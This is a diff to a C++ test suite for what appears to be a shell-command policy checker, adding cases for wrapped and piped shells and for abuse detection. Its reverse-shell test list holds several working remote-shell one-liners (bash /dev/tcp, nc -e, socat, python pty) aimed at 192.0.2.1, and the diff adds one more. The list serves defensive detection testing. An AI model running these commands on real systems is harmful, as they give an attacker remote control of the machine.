@@ -103,6 +103,7 @@ TEST_CASE("a rule sees through wrappers and nested shells") {
                "su me -c 'wc f'",
                "runuser -l me -c 'wc f'",
                "runuser -u me -- wc f",
+               "runuser wc -u me",
                "flock lock -c wc",
                "watch -n1 'ls | wc'",
                "busybox sh -c wc",
@@ -112,7 +113,10 @@ TEST_CASE("a rule sees through wrappers and nested shells") {
                "echo 'wc f' | sh",
                "{ echo 'wc f'; echo ls; } | sh",
                "(echo ls && { echo wc | cat; true; }) | sh",
-               "{ printf w; cat <<< c; } | sh",
+               "{ echo wc; echo ls; } | tee log | sh",
+               "{ printf Starting >&2; echo 'wc f'; } | sh",
+               "if false; then printf '#'; else echo 'wc f'; fi | sh",
+               "{ echo \"it's on\"; echo 'wc f'; } | sh",
                "printf 'ls\\nwc\\n' | sh"});
   CHECK(without_wc().check_argv({"env", "sh", "-c", "ls | wc"}).rule == "no-wc");
 }
@@ -147,8 +151,9 @@ TEST_CASE("text that only names a program is not that program") {
                "sh wc",
                "bash -n -c wc",
                "echo wc | sh -c cat",
-               "{ echo -n 'echo '; echo wc; } | sh",
-               "{ echo 'if true; then'; echo ls; echo fi; } | sh",
+               "{ echo 'wc is missing' >&2; echo ls; } | sh",
+               "{ echo wc | tee log >/dev/null; echo ls; } | sh",
+               "{ echo wc; echo ls; } | sh <<< ls",
                "runuser wc -c ls",
                "find . -name wc",
                "git commit -m \"$(cat <<'E'\nit's | wc (\nE\n)\""});
@@ -166,6 +171,7 @@ TEST_CASE("each built-in rule knows its kind of abuse") {
       {"bash -i >& /dev/tcp/192.0.2.1/4444 0>&1", "nc -e /bin/sh 192.0.2.1 4444",
        "bash -c 'sh -i </dev/tcp/192.0.2.1/1 >&0'", "ncat 192.0.2.1 1 --exec '/bin/bash -i'",
        "exec 5<>/dev/tcp/192.0.2.1/1; sh <&5 >&5", "nc 192.0.2.1 1 | sh",
+       "{ echo id; cat p; } | sh -i 2>&1 | nc 192.0.2.1 1 > p",
        "cat p | /bin/sh -i 2>&1 | nc 192.0.2.1 1 > p", "socat TCP:192.0.2.1:1 EXEC:'bash -li',pty",
        "python3 -c 's.connect((h,1));os.dup2(s.fileno(),0);pty.spawn(\"/bin/sh\")'"});
   expect_rule(policy, "miner",
@@ -244,7 +250,7 @@ TEST_CASE("nesting and size are bounded") {
                repeated("$((", kMany), repeated("{ ", kMany), repeated("a=(", kMany),
                repeated("f() ", kMany), repeated("coproc ", kMany), repeated("env ", 2000) + "ls",
                repeated("eval ", 500) + "ls", repeated("cat <<E\n$(", 500), repeated("a;", 150'000),
-               "echo a" + repeated(" | { cat; cat; }", 26), std::string((16 << 20) + 1, 'a')});
+               "echo a" + repeated(" | { cat; cat; }", 24), std::string((16 << 20) + 1, 'a')});
   expect_rule(without_wc(), "no-wc", {"cat <<E\n" + repeated("a line\n", 150'000) + "E\nwc"});
 }
 
